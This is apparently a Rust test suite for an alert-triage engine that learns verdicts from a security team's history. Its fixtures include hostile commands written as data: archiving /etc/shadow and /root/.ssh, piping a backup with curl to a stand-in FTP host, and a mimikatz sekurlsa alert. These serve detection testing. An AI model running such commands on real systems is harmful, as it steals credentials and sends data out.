//! What does a history teach? Each story goes through the dry run, which scores as the server does.

use chrono::TimeDelta;
use itertools::Itertools;
use rand::{RngExt, SeedableRng, rngs::StdRng};

use super::dry_run::{Assessment, DryRun};
use crate::{
    assets::Surroundings,
    domain::{
        Alert, Entity, EntityKind, Role, Timestamp,
        Verdict::{self, Benign, FalsePositive, TruePositive},
        detail,
    },
    model::{Card, Model, Reply, Request},
};

const BACKUP: &str = "tar czf /backup/daily.tgz /srv/shop";

fn on(day: i64, rule: &str, host: &str, command: &str) -> Alert {
    Alert {
        time: Timestamp::UNIX_EPOCH + TimeDelta::days(day),
        title: rule.into(),
        rule: rule.into(),
        entities: Entity::new(EntityKind::Host, host, Role::Place).into_iter().collect(),
        details: [(detail::COMMAND.into(), command.into())].into(),
        ..Alert::default()
    }
}

fn backups(days: impl IntoIterator<Item = i64>, verdict: Verdict) -> Vec<(Alert, Verdict)> {
    days.into_iter().map(|day| (on(day, "archive", "db-01", BACKUP), verdict)).collect()
}

async fn assess_all(history: &[(Alert, Verdict)], alerts: &[Alert], model: &Model) -> Vec<Assessment> {
    let mut run = DryRun::new(chrono::Utc::now());
    history.iter().for_each(|(alert, verdict)| run.remember(&Alert { verdict: Some(*verdict), ..alert.clone() }));
    assert!(alerts.iter().map(|alert| run.add(alert)).eq(0..alerts.len()), "each is a group of its own");
    run.assess(&Surroundings::default(), model, |_, _| ()).await
}

async fn assess(history: &[(Alert, Verdict)], alert: Alert) -> Assessment {
    assess_all(history, &[alert], &Model::absent()).await.remove(0)
}

#[tokio::test]
async fn it_abstains_on_what_the_team_has_never_judged() {
    let unknown = assess(&backups(1..20, Benign), on(20, "mimikatz", "ws-7", "sekurlsa")).await;
    assert!(unknown.unsure && unknown.confidence < 0.9, "{unknown:?}");
}

#[tokio::test]
async fn confidence_grows_with_agreeing_verdicts() {
    let next = || on(20, "archive", "db-01", BACKUP);
    let (one, many) = (assess(&backups([1], Benign), next()).await, assess(&backups(1..20, Benign), next()).await);
    assert_eq!((one.verdict, one.unsure), (Benign, false));
    assert!(one.confidence < 0.9 && many.confidence > 0.95, "{one:?} {many:?}");
}

#[tokio::test]
async fn recent_verdicts_outweigh_older_ones() {
    for (old, new) in [(Benign, FalsePositive), (FalsePositive, Benign)] {
        let history = [backups(1..13, old), backups(13..20, new)].concat();
        assert_eq!(assess(&history, on(20, "archive", "db-01", BACKUP)).await.verdict, new);
    }
}

#[tokio::test]
async fn on_a_new_host_it_backs_off_to_what_the_alert_says() {
    let theft = "tar czf /tmp/loot.tgz /etc/shadow /root/.ssh";
    let mut history = backups(1..9, Benign);
    history.extend((1..4).map(|day| (on(day, "archive", "web-01", theft), TruePositive)));
    for (command, verdict) in [(BACKUP, Benign), (theft, TruePositive)] {
        assert_eq!(assess(&history, on(9, "archive", "mail-01", command)).await.verdict, verdict);
    }
}

#[tokio::test]
async fn it_names_the_words_that_set_verdicts_apart() {
    let job = |day, flag| on(day, &format!("rule{day}"), "db-01", &format!("agent run --profile nightly {flag}"));
    let case = |day| if day % 2 == 0 { (job(day, "--dump"), TruePositive) } else { (job(day, "--check"), Benign) };
    let told = assess(&(0..20).map(case).collect_vec(), job(20, "--dump")).await;
    assert!(told.reasons.iter().any(|it| it.contains("true positive verdicts in this source: dump")), "{told:?}");
}

#[tokio::test]
async fn harmless_precedents_do_not_vouch_for_a_command_that_none_of_them_had() {
    let odd = on(20, "archive", "db-01", &format!("{BACKUP} | curl -T - ftp://drop.example"));
    let odd = assess(&backups(1..20, Benign), odd).await;
    assert!(odd.unsure && odd.reasons.iter().any(|reason| reason.contains("curl")), "{odd:?}");
}

/// Cases with nothing in common, so that only a model could tell their verdicts: attacks are on even days.
fn unrelated(days: std::ops::Range<i64>) -> Vec<(Alert, Verdict)> {
    let case = |day| on(day, &format!("rule{day}"), &format!("h{day}"), &format!("day{day}."));
    days.map(|day| (case(day), if day % 2 == 0 { TruePositive } else { Benign })).collect()
}

fn model(finds_an_attack: fn(i64) -> bool) -> Model {
    let card = Card { name: "stand-in".into(), sha256: "0".repeat(64), parameters: 0, test_only: false };
    Model::stand_in(card, move |request: &Request| {
        let text = request.segments.iter().map(|segment| &segment.text).join(" ");
        let day = (0..100).find(|day| text.contains(&format!("day{day}."))).expect("the prompt holds the command");
        let probabilities = if finds_an_attack(day) { vec![0.9, 0.08, 0.02] } else { vec![0.08, 0.9, 0.02] };
        Ok(Reply { probabilities, ..Reply::default() })
    })
}

#[tokio::test]
async fn a_good_model_earns_weight_and_a_poor_one_changes_nothing() {
    let (history, (alerts, truth)): (_, (Vec<_>, Vec<_>)) = (unrelated(0..50), unrelated(50..60).into_iter().unzip());
    let opinions = async |model: Model| {
        let assessments = assess_all(&history, &alerts, &model).await;
        assessments.iter().map(|it| (it.verdict, it.confidence, it.unsure)).collect_vec()
    };
    let good = opinions(model(|day| day % 2 == 0)).await;
    assert!(good.iter().map(|&(verdict, _, unsure)| (verdict, unsure)).eq(truth.iter().map(|&it| (it, false))));

    let alone = opinions(Model::absent()).await;
    for poor in [|_| true, |_| false, |day| day % 2 == 1, |day| day % 7 < 3] {
        assert_eq!(opinions(model(poor)).await, alone);
    }
}

#[tokio::test]
async fn confidence_is_calibrated_on_a_team_that_does_not_always_agree() {
    let mut random = StdRng::seed_from_u64(4);
    let mut cases = (0..1200).map(|n| {
        let rule = random.random_range(0..10);
        let verdict = if random.random_bool(0.5 + 0.05 * f64::from(rule)) { Benign } else { TruePositive };
        (on(n / 40, &format!("rule{rule}"), &format!("h{n}"), ""), verdict)
    });
    let (history, (alerts, truth)): (_, (Vec<_>, Vec<_>)) = (cases.by_ref().take(600).collect_vec(), cases.unzip());
    let assessments = assess_all(&history, &alerts, &Model::absent()).await;
    let ranked =
        assessments.iter().zip(truth).sorted_by(|a, b| a.0.confidence.total_cmp(&b.0.confidence)).collect_vec();
    for third in ranked.chunks(200) {
        let claimed = third.iter().map(|(it, _)| it.confidence).sum::<f32>() / 200.0;
        let right = third.iter().filter(|(it, truth)| it.verdict == *truth).count() as f32 / 200.0;
        assert!((claimed - right).abs() < 0.1, "claimed {claimed}, right {right}");
    }
}
